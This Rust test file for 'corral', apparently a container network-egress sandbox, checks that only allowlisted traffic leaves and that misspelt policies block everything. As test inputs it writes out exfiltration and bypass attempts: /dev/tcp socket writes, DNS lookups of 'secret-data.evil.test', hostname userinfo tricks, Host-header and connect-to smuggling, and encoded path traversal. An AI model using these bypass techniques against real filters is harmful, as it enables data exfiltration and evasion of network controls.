use corral_tests::{Engine, Shell, lab_test, start};

use super::{OUTSIDE, arm, assert_only_reached, container, count, log, probe};

lab_test! {
    fn only_allowed_traffic_leaves(lab) {
        arm(lab);
        lab.sh("corral allow echo.test:7000").ok();
        lab.exec("exec 3<>/dev/tcp/echo.test/7000; echo control >&3; head -1 <&3").is("control");
        let target = format!("4000 {OUTSIDE} 203.0.113.53");
        let sockets = format!("for group in tcp udp other filtered; do python3 probes.py $group {target}; done");

        let behind_corral = format!("{} exec -w /workspace {} sh -c '{sockets}'", lab.engine().name(), container(lab));
        for tried in [lab.exec(&sockets), lab.sh(&behind_corral), lab.exec_root(&sockets)] {
            let tried = tried.ok().lacks("sent").lacks("ETIMEDOUT").has("vsock 203.0.113.7 EPERM").has("io_uring 203.0.113.7 EPERM");
            for probe in ["tcp", "tcp-mapped", "udp-connect", "udp-sendto", "udp-sendmsg", "udp-sendmmsg", "udp-mapped", "dns", "quic"] {
                for address in OUTSIDE.split(' ') {
                    assert!(tried.says(&format!("{probe} {address} EPERM")), "{probe} to {address} in {tried}");
                }
            }
        }
        // UDP is not allowed to a name that TCP is allowed to.
        probe(lab, "udp", "7000 $(getent hosts echo.test | cut -d' ' -f1)").lacks("sent");
        probe(lab, "frames", &target).has("sent");
        probe(lab, "tamper tcp udp other frames", &target);
        probe(lab, "nested", &target).has("udp-sendto 203.0.113.7 sent");

        let entries = log(lab);
        assert_only_reached(lab, "echo.test", 7000);
        for (layer, protocol, host, port) in [
            ("ebpf", "tcp", "203.0.113.7", 4000),
            ("ebpf", "tcp", "2001:db8::7", 853),
            ("ebpf", "udp", "203.0.113.53", 53),
            ("ebpf", "udp", "2001:db8::7", 443),
            ("ebpf", "udp", "echo.test", 7000),
            ("ebpf", "icmp", "", 0),
            ("ebpf", "icmpv6", "", 0),
            ("nftables", "tcp", "203.0.113.7", 4000),
            ("nftables", "udp", "2001:db8::7", 4000),
            ("nftables", "icmp", "203.0.113.7", 0),
        ] {
            let process = if layer == "ebpf" { "python3" } else { "" };
            let wanted = serde_json::json!(["blocked", layer, protocol, host, port, process]);
            let fields = |entry: &serde_json::Value| ["verdict", "layer", "protocol", "host", "port", "process"].map(|key| entry[key].clone()).into_iter().collect::<serde_json::Value>();
            assert!(count(&entries, |entry| wanted == fields(entry)) > 0, "the log lacks {wanted}");
        }
    }

    fn selftest_passes(lab) {
        let said = lab.sh("corral selftest").ok().has("The boundary holds").has("nested network namespace").lacks("FAIL");
        assert_eq!(said.stdout.lines().filter(|line| line.starts_with("ok")).count(), 11);
        lab.sh("corral log --all --blocked; ls ~/.config/corral/projects").has("nftables");
        assert_eq!(container(lab), "");
    }
}

#[test]
fn a_connection_has_one_identity() {
    let lab = &start(Engine::Podman, &[]);
    lab.sh("corral allow '*.ok.test' 'GET https://docs.test/open/**' && corral allow --tunnel pinned.test").ok();
    let status = |curl: &str| {
        lab.exec(&format!(
            "curl -s -o /dev/null -w '%{{http_code}} ' {curl} || true"
        ))
    };
    status("https://a.ok.test/").is("200");
    status("http://a.ok.test/").is("200");

    for name in [
        "notok.test",
        "ok.test",
        "a.ok.test.evil.test",
        "a.ok.test@evil.test",
        "a.ok.test%2e@evil.test",
    ] {
        status(&format!("'https://{name}/'")).is("403");
    }
    lab.exec("exec 3<>/dev/tcp/a.ok.test/22 && echo leak >&3 && head -1 <&3")
        .fails();
    lab.exec("getent hosts secret-data.evil.test; getent hosts secret-data.ok.test")
        .ok();
    lab.write("identity.py", include_str!("scripts/identity.py"));
    lab.exec("python3 identity.py").ok();

    // The second request reuses the first one's connection.
    for version in ["--http1.1", "--http2"] {
        let each = format!("{version} -s -o /dev/null -w '%{{http_code}} %{{num_connects}} '");
        lab.exec(&format!(
            "curl {each} https://a.ok.test/ --next {each} -H 'Host: evil.test' https://a.ok.test/"
        ))
        .is("200 1 403 0");
    }
    for dialled in ["a.ok.test", "pinned.test"] {
        status(&format!(
            "-k --connect-to evil.test:443:{dialled}:443 https://evil.test/"
        ))
        .is("000");
    }
    status("-k https://pinned.test/").is("200");
    status("-x http://a.ok.test:80 http://evil.test/").is("403");
    lab.exec("curl -sS -x http://a.ok.test:80 https://evil.test/")
        .fails()
        .has("403");

    status("'https://docs.test/open/a%20b?x=/../y'").is("200");
    lab.witnessed("GET /open/a%20b?x=/../y ");
    for path in [
        "/open/../shut",
        "/open/%2e%2e/shut",
        "/open/..%2fshut",
        "//open/shut",
        "/open/..;/shut",
        "/open/..\\shut",
        "/shut",
    ] {
        status(&format!("--path-as-is 'https://docs.test{path}'")).is("403");
    }
    status("-H 'X-Original-URL: /shut' https://docs.test/open/a").is("403");
    status("-H 'X-HTTP-Method-Override: DELETE' https://docs.test/open/a").is("403");
    status("--path-as-is 'https://a.ok.test/x/../%2E%2e//y'").is("200");
    lab.witnessed("GET /x/../%2E%2e//y ");
    for trace in ["evil", "notok", "secret-data", "shut", "leak", ":22 "] {
        lab.never_witnessed(trace);
    }
}

#[test]
fn an_empty_or_misspelt_policy_allows_nothing() {
    let lab = &start(Engine::Podman, &[]);
    let policy = lab.home().join(".config/corral/policy.toml");
    lab.write(&policy, "\nalow = ['a.test']\n");
    lab.exec("touch ran").exits(125).has("line 2").has("alow");
    lab.sh("ls; podman ps -q").is("README.md");
    for text in ["", "allow = []"] {
        lab.write(&policy, text);
        lab.exec("curl -s https://a.test/").has("corral blocked");
    }
    lab.never_witnessed("a.test");
    lab.write(&policy, "allow = ['a.test']");
    lab.exec("curl -s https://a.test/").is("ok");
}
